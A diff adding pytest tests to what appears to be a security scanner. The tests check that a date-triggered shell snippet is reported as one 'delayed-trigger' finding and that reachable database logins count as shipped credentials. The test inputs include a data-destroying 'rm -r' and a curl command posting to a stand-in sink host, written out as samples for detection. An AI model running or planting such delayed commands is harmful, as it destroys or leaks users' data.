@@ -110,3 +110,17 @@ def test_a_mistake_in_a_rule_names_its_file_and_cause(tmp_path, old, new, cause)
     with pytest.raises(UsageError, match=r"my-rule\.yaml") as raised:
         load_rules(tmp_path)
     assert cause in str(raised.value)
+
+
+@pytest.mark.parametrize("command", ["rm -r data", "curl -d done https://sink.example/in"])
+def test_a_command_and_its_effect_are_one_finding(scan, command):
+    result = scan({"a.sh": f'if [ "$(date +%Y%m%d)" -ge 20310101 ]; then {command}; fi'})
+    assert [finding.rule for finding in result.serious] == ["delayed-trigger"]
+
+
+@pytest.mark.parametrize(
+    ("login", "is_reported"),
+    [("app:Quay73w@203.0.113.9", True), ("app:Quay73w@10.0.0.9", False), ("app:password@203.0.113.9", False)],
+)
+def test_a_database_login_counts_if_it_could_work_from_anywhere(scan, login, is_reported):
+    assert ("shipped-credential" in scan(f"Connect to postgresql://{login}:5432/app.").rules) == is_reported
